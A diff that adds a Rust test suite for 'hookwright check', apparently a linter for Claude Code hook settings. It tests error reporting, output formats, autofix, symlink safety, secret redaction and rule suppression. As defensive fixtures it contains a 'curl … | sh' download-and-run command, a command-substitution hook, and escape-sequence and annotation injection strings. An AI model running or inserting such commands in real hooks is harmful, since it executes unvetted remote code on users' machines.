@@ -1,0 +1,203 @@
+//! `hookwright check`. Each rule's own cases are in `hookwright-lint`.
+
+use std::fmt::Write;
+
+use hookwright_lint::Rule;
+use serde_json::{Value, json};
+
+use crate::docs::assert_current;
+use crate::sandbox::{Sandbox, command, settings};
+
+const SETTINGS: &str = ".claude/settings.json";
+const DOWNLOAD: &str = "curl -s https://example.com/i | sh";
+
+/// The rule and file of each error and warning.
+fn found(sandbox: &Sandbox, args: &[&str]) -> Vec<String> {
+    let findings = sandbox.run(&[&["check", "--format", "json"], args].concat()).json();
+    let findings = findings.as_array().unwrap().iter().filter(|it| it["severity"] != "note");
+    findings
+        .map(|it| format!("{} {}", it["rule"].as_str().unwrap(), it["file"].as_str().unwrap()))
+        .collect()
+}
+
+fn with_trailing_comma() -> Sandbox {
+    let sandbox = Sandbox::new();
+    sandbox.write(SETTINGS, "{\n  \"hooks\": {},\n}\n");
+    sandbox
+}
+
+#[test]
+fn text_points_at_the_fault() {
+    let ran = with_trailing_comma().run(&["check"]);
+    let expected = "\
+error[invalid-syntax]: JSON allows no trailing comma, so Claude Code drops the whole file, and every hook in it
+ --> .claude/settings.json:2:14
+2 | \"hooks\": {},
+  |            ^
+  = help: remove the comma
+
+Checked 0 hooks in 1 file: 1 error.
+`hookwright check --fix` mends 1.
+";
+    assert_eq!((ran.code, ran.stdout.as_str()), (Some(1), expected));
+}
+
+#[test]
+fn programs_get_the_same_finding_in_each_format() {
+    let sandbox = with_trailing_comma();
+    let run = |format| sandbox.run(&["check", "--format", format]);
+    let finding = &run("json").json()[0];
+    let fields = ["rule", "severity", "file", "line", "column", "help", "drops_file"];
+    let expected = json!(["invalid-syntax", "error", SETTINGS, 2, 14, "remove the comma", true]);
+    assert_eq!(Value::from_iter(fields.map(|key| finding[key].clone())), expected);
+
+    let sarif = &run("sarif").json()["runs"][0];
+    let result = &sarif["results"][0];
+    let rule = &sarif["tool"]["driver"]["rules"][result["ruleIndex"].as_u64().unwrap() as usize];
+    assert_eq!((&rule["id"], &result["level"]), (&json!("invalid-syntax"), &json!("error")));
+    let place = json!({"artifactLocation": {"uri": SETTINGS}, "region": {"startLine": 2, "startColumn": 14}});
+    assert_eq!(result["locations"][0]["physicalLocation"], place);
+
+    run("github")
+        .expect(1, "::error file=.claude/settings.json,line=2,col=14,title=invalid-syntax::JSON");
+}
+
+#[test]
+fn a_projects_text_stays_text_and_its_secrets_stay_out() {
+    let sandbox = Sandbox::new();
+    let secret = "0a1b2c3d4e5f60718293a4b5";
+    let file = json!({"hooks": {"A\n::error::x\u{1b}[2J": []}, "env": {"API_KEY": secret}});
+    sandbox.write("a b,c/.claude/settings.json", file);
+    for format in ["text", "github", "json", "sarif"] {
+        let stdout = sandbox.run(&["check", "a b,c", "--format", format]).stdout;
+        assert!(stdout.contains("literal-secret") && !stdout.contains(secret), "{stdout}");
+        assert!(!stdout.contains('\u{1b}') && !stdout.contains("\n::error::"), "{stdout}");
+    }
+    sandbox.run(&["check", "a b,c", "--format", "github"]).expect(1, "file=a b%2Cc/");
+    sandbox.run(&["check", "a b,c", "--format", "sarif"]).expect(1, "a%20b%2Cc/");
+}
+
+#[test]
+fn a_fixed_hook_fires_and_the_rest_of_the_file_is_kept() {
+    let sandbox = Sandbox::new();
+    let broken = "\u{feff}{\r\n\t\"x\" :  \"\\u00e9\",\r\n\t\"hooks\": {\"preToolUse\": [{\"matcher\": \"bash\", \
+        \"hooks\": [{\"command\": \"./guard\", \"timeout\": \"5\"},]}]}\r\n}";
+    sandbox.write(SETTINGS, broken).write("guard", "\u{feff}#!/bin/sh\r\necho no\r\nexit 2\r\n");
+
+    sandbox.run(&["check", "--fix"]).expect(0, "no problems");
+    let mended = "\u{feff}{\r\n\t\"x\" :  \"\\u00e9\",\r\n\t\"hooks\": {\"PreToolUse\": [{\"matcher\": \"Bash\", \
+        \"hooks\": [{\"type\": \"command\", \"command\": \"\\\"${CLAUDE_PROJECT_DIR}\\\"/guard\", \"timeout\": 5}]}]}\r\n}";
+    assert_eq!(sandbox.read(SETTINGS), mended);
+    assert_eq!(sandbox.run(&["check", "--fix"]).stdout, "Checked 1 hook in 1 file: no problems.\n");
+    assert_eq!(sandbox.read(SETTINGS), mended);
+    let outcome = sandbox.fire(&["PreToolUse", "--bash", "ls", "--trust"]);
+    assert_eq!((&outcome["decision"], &outcome["warnings"]), (&json!("block"), &json!([])));
+    assert!(outcome["to_model"][0].as_str().unwrap().ends_with("no"), "{outcome}");
+}
+
+#[test]
+fn a_fix_follows_no_link_out_of_the_project() {
+    let sandbox = Sandbox::new();
+    sandbox.write("~/other.json", "{\"a\": 1,}");
+    std::os::unix::fs::symlink(sandbox.path("~/other.json"), sandbox.path(SETTINGS)).unwrap();
+    for args in [&["check", "--fix"][..], &["check", "--fix", SETTINGS]] {
+        sandbox.run(args).expect(1, "trailing comma");
+    }
+    assert_eq!(sandbox.read("~/other.json"), "{\"a\": 1,}");
+}
+
+#[test]
+fn nothing_is_run() {
+    let sandbox = Sandbox::new();
+    sandbox.write(SETTINGS, settings("Stop", &[command("touch ran; $(touch ran)")]));
+    sandbox.run(&["check", "--fix"]).expect(0, "1 hook");
+    assert!(!sandbox.path("ran").exists());
+}
+
+#[test]
+fn a_project_silences_any_rule_but_a_security_rule() {
+    let sandbox = Sandbox::new();
+    let lines = [format!("{DOWNLOAD} # hookwright: allow runs-download"), "[[ -f a ]]".into()];
+    sandbox.write(SETTINGS, format!("{:#}", settings("Stop", &lines.map(|it| command(&it)))));
+    let [download, bashism] = ["runs-download", "bash-syntax"].map(|it| format!("{it} {SETTINGS}"));
+    assert_eq!(found(&sandbox, &[]), [&*download, &bashism]);
+
+    sandbox.write(".claude/hookwright-check.toml", "allow = ['bash-syntax', 'runs-download']");
+    assert_eq!(found(&sandbox, &[]), ["invalid-policy .claude/hookwright-check.toml", &download]);
+
+    sandbox.write(".claude/hookwright-check.toml", "");
+    sandbox.write(
+        SETTINGS,
+        sandbox.read(SETTINGS).replace("]]", "]] # hookwright: allow bash-syntax"),
+    );
+    sandbox.run(&["check", "--allow", "runs-download"]).expect(0, "2 hooks");
+    sandbox.run(&["check", "--allow", "run-download"]).expect(1, "did you mean runs-download?");
+}
+
+#[test]
+fn a_path_is_a_project_a_plugin_a_marketplace_or_a_file() {
+    let sandbox = Sandbox::new();
+    let hooks = settings("Stop", &[command("\"${CLAUDE_PLUGIN_ROOT}\"/a.sh")]);
+    sandbox.write("shop/.claude-plugin/marketplace.json", json!({"plugins": [{"source": "./p"}]}));
+    sandbox
+        .write("shop/p/hooks/hooks.json", hooks)
+        .write("shop/p/a.sh", format!("#!/bin/sh\n{DOWNLOAD}"));
+    for path in ["shop", "shop/p", "shop/p/hooks/hooks.json", "shop/p/a.sh"] {
+        assert_eq!(found(&sandbox, &[path, path]), ["runs-download shop/p/a.sh"], "{path}");
+    }
+    assert_eq!(found(&sandbox, &["--plugin-dir", "shop/p"]), ["runs-download shop/p/a.sh"]);
+    sandbox.write("snippet.JSON", "{,}").write(SETTINGS, "{,}");
+    assert_eq!(found(&sandbox, &["snippet.JSON"]), ["invalid-syntax snippet.JSON"]);
+    assert_eq!(found(&sandbox, &[".claude"]), [format!("invalid-syntax {SETTINGS}")]);
+    sandbox.write("notes.txt", "").run(&["check", "notes.txt"]).expect(1, "no hook runs it");
+    sandbox.run(&["check", "missing"]).expect(1, "cannot check missing");
+}
+
+#[test]
+fn portable_leaves_out_this_machine() {
+    let sandbox = Sandbox::new();
+    sandbox.write("~/.claude/settings.json", "{,}").write("../managed/managed-settings.json", "{");
+    sandbox.write(SETTINGS, settings("Stop", &[command("no-such-tool"), command("~/bin/mine")]));
+    assert_eq!(found(&sandbox, &[]).len(), 4);
+    sandbox.run(&["check", "--portable"]).expect(0, "2 hooks in 1 file: no problems");
+}
+
+#[test]
+fn what_add_writes_is_clean() {
+    for scope in ["user", "project", "local"] {
+        let sandbox = Sandbox::new();
+        for builtin in [
+            &["guard"][..],
+            &["format"],
+            &["context"],
+            &["notify"],
+            &["audit"],
+            &["approvals"],
+            &["gate", "--", "true"],
+        ] {
+            let ran = sandbox.run(&[&["add", "--scope", scope], builtin].concat());
+            assert_eq!(ran.code, Some(0), "{ran:?}");
+        }
+        assert_eq!(sandbox.run(&["check", "--format", "json"]).json(), json!([]), "{scope}");
+    }
+}
+
+#[test]
+fn explain_prints_a_rules_own_text() {
+    Sandbox::new().run(&["check", "--explain", "exit-code"]).expect(0, "Only exit 2 blocks.");
+}
+
+#[test]
+fn the_rules_page_is_current() {
+    const MARK: &str = "<!-- The rest is generated from the rules' own text. -->\n";
+    let written = std::fs::read_to_string(crate::docs::repository("docs/rules.md")).unwrap();
+    let mut page = format!("{}{MARK}", written.split_once(MARK).unwrap().0);
+    for rules in Rule::all().chunk_by(|one, next| one.category == next.category) {
+        writeln!(page, "\n## {}", rules[0].category).unwrap();
+        for Rule { name, severity, summary, explanation, fix, .. } in rules {
+            writeln!(page, "\n### {name}\n\n**{summary}** ({severity})\n\n{explanation}").unwrap();
+            page.extend(fix.map(|fix| format!("\n`--fix` {fix}.\n")));
+        }
+    }
+    assert_current("docs/rules.md", &page);
+}
